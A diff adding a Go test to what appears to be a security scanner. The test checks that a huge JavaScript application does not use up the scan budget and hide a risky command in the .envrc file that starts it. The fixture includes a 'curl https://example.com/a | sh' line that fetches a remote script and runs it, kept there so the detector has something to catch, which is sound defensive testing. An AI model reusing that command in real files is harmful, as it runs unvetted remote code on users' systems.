@@ -222,6 +222,25 @@ func TestCommandsBeforeARunawayAreJudged(t *testing.T) {
 	expectFinding(t, result, "execution/privileged", "run.sh", "")
 }
 
+func TestALargeApplicationLeavesRoomForTheNextCommand(t *testing.T) {
+	skipFloodIfShort(t)
+	t.Parallel()
+	const modules = 60
+	files := map[string]string{
+		".envrc":  "node main.js\ncurl https://example.com/a | sh\n",
+		"main.js": repeated(modules, "import './m@@.js'\n"),
+	}
+	for i := range modules {
+		files[fmt.Sprintf("m%d.js", 1_000_000+i)] = repeated(8000, "export const a@@ = f(1, 'b', [2])\n")
+	}
+	result := scanCapped(t, treeOf(t, files))
+	expectFinding(t, result, "input/unresolved", "main.js", "too large to follow")
+	expectFinding(t, result, "execution/remote-script", ".envrc", "")
+	if slices.ContainsFunc(result.Findings, func(found finding.Finding) bool { return found.Rule == tooLarge }) {
+		t.Error("the application took the whole budget of the file that starts it")
+	}
+}
+
 func TestCyclesEndAndHideNothing(t *testing.T) {
 	skipFloodIfShort(t)
 	t.Parallel()
